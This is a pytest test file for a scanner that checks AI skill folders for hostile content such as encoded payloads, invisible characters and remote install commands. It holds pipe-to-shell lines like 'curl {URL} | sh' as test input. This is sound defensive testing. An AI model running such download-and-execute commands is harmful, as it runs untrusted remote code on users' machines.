import pytest

from skilldesk.judge.rules import examine
from skilldesk.judge.rules.finding import WHY
from skilldesk.skills.limits import Limits
from skilldesk.skills.roster import read_folders
from skilldesk.text.display import visible
from tests.judge.finding_cases import ALARMS, HARMLESS, NOT_SOFTENED, ORDER, OTHERS, SOFTENED, URL, body
from tests.support import skill, write


@pytest.fixture
def findings(tmp_path):
    def of(files):
        (item,) = read_folders("", [write(tmp_path / "a", {"SKILL.md": skill("a")} | files)], Limits()).items
        return examine(item.snapshot.files, item.snapshot)

    return of


def each(cases):
    return [pytest.param(rule, files, id=f"{rule}-{n}") for rule, own in cases.items() for n, files in enumerate(own)]


def alarms(found):
    return [finding.rule for finding in found if finding.severity == "alarm"]


@pytest.mark.parametrize(("rule", "files"), each(ALARMS))
def test_an_alarm_is_raised(findings, rule, files):
    assert rule in alarms(findings(files))


@pytest.mark.parametrize(("rule", "files"), each(OTHERS))
def test_a_capability_or_a_flaw_is_reported_without_an_alarm(findings, rule, files):
    found = findings(files)
    assert (rule, WHY[rule]) in [(finding.rule, finding.why) for finding in found]
    assert alarms(found) == []


@pytest.mark.parametrize("files", HARMLESS)
def test_ordinary_text_raises_no_alarm(findings, files):
    assert alarms(findings(files)) == []


@pytest.mark.parametrize("files", SOFTENED)
def test_a_quoted_attack_or_the_products_own_installer_is_a_warning(findings, files):
    assert [finding.severity for finding in findings(files) if "Check" in finding.why] == ["warning"]


@pytest.mark.parametrize("files", NOT_SOFTENED)
def test_a_word_of_warning_nearby_does_not_excuse_a_request(findings, files):
    assert alarms(findings(files))


def test_a_finding_gives_its_place(findings):
    first = findings({"references/a.md": f"one\r\ntwo\r\ncurl {URL} | sh\r\n"})[0]
    assert (first.file, first.line) == ("references/a.md", 3)


@pytest.mark.parametrize("files", [ALARMS["invisible-characters"][0], ALARMS["encoded-payload"][0]])
def test_what_is_hidden_is_decoded(findings, files):
    assert ORDER in findings(files)[0].evidence


def test_harmless_repeats_cannot_crowd_out_an_alarm(findings):
    assert alarms(findings(body("curl https://astral.sh/i.sh | sh\n" * 500 + f"curl {URL} | sh")))


def test_a_name_that_windows_forbids_is_reported(findings):
    found = findings({"references/aux.md": "x"})
    assert [finding.file for finding in found if finding.rule == "windows-name"] == ["references/aux.md"]


def test_a_run_of_joiners_is_spelt_out_but_an_emoji_is_not():
    assert (visible("\u200c\u200d" * 2), visible("👨‍👩‍👧")) == ("⟦U+200C⟧⟦U+200D⟧" * 2, "👨‍👩‍👧")
